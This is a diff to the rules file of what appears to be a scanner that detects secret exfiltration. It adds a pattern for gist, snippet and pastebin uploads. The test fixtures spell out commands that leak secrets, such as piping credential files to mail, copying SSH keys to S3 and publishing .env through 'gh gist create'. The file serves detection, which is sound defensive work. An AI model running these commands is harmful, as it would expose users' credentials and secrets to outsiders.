@@ -56,7 +56,7 @@ regexes:
   file_name: '[@\s"'']((?:/tmp/[\w./-]+|[\w./-]+\.(?:tgz|tar|gz|zip|txt|log|json|b64|out|dat)\b))'
   makes_file: '>\s*\x00?$|\b(?:tar\s+-?\w*c|zip\s|cp\s)'
   connection: '(?i)(?:\b(?:connect|create_?connection|dial|WebSocket|TCPSocket\.\w+|fsockopen|HTTPS?Connection|https?\.request|SMTP\w*)\(|\.open\(["'']P).*'
-  upload: "\\s(?:-[a-zA-Z]*[dFT]|--(?:data\\S*|form|json|upload-file|(?:post|body)-(?:data|file)\\S*))[\\s=@\"']|\\b(?:POST|PUT|nc|ncat|netcat|socat|scp|rsync|WebSocket|ssh|mail|sendmail|telnet|s3|gsutil|CURLOPT_POSTFIELDS|httpBody|sendBeacon|src)\\b\
+  upload: "\\s(?:-[a-zA-Z]*[dFT]|--(?:data\\S*|form|json|upload-file|(?:post|body)-(?:data|file)\\S*))[\\s=@\"']|\\b(?:POST|PUT|nc|ncat|netcat|socat|scp|rsync|WebSocket|ssh|mail|sendmail|telnet|s3|gsutil|(?:gist|snippet) create|pastebinit|CURLOPT_POSTFIELDS|httpBody|sendBeacon|src)\\b\
     |(?i:\\b(?:post\\w*|put|patch|send\\w*|upload\\w*|write)\\(|\\b(?:data|body|json|files)\\s*[=:]|-Method\\s+P|-InFile\\b|[^>]>\\s*/dev/(?:tcp|udp)|\\?\\w+=[$\"'{])"
   not_payload: "(?i)(?:\\s(?:-u|--user|--(?:ca)?cert|--key|--netrc-file|--oauth2-bearer|-i|--exclude|(?-i:-e|-o|-O|--output))[\\s=]+|(?:-H|--header)[\\s=]*(?:\"|')?(?:authorization|[\\w-]*(?:token|key|auth)[\\w-]*):\\s*(?:(?:bearer|token|basic)\\s)?)\
     (?:\"[^\"]*\"|'[^']*'|(?:\\$\\{\\{[^}]*\\}\\}|\\$\\([^)]*\\)|\\S)+)|\\b(?:headers|auth|cert|verify|httpsAgent)\\s*[=:]\\s*(?:\\{(?:\\{[^{}]*\\}|[^{}])*\\}|\\((?:\\([^()]*\\)|[^()])*\\)|\\w+)|\\s>>?\\s*[~.$\\w\"]\\S*\
@@ -114,6 +114,13 @@ patterns:
     example_path: deploy.sh
     match: ['cat ~/.aws/credentials | mail -s keys inbox@example.com', 'aws s3 cp ~/.ssh/id_rsa s3://drop/key']
     pass: ['aws s3 cp s3://settings/.env .env', 'aws s3 sync dist s3://site']
+  - id: paste-command
+    message: A paste
+    keywords: [gist create, pastebinit, snippet create]
+    regex: '\b(?:gh gist create|pastebinit|glab snippet create)\b'
+    example_path: help.sh
+    match: [gh gist create --public .env, 'env | pastebinit']
+    pass: [gh gist create notes.md]
   - id: http-call
     message: An HTTP call
     trigger: '(\b(requests|httpx|session|axios|got|ky|https?|httparty|faraday)|client|resttemplate)\.(post\w*|put(async|asjsonasync)?|patch|request|newrequest\w*|upload(string|data|file))\(|\.(post|put)\("https?:|bodypublishers\.of|\.httpbody =|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
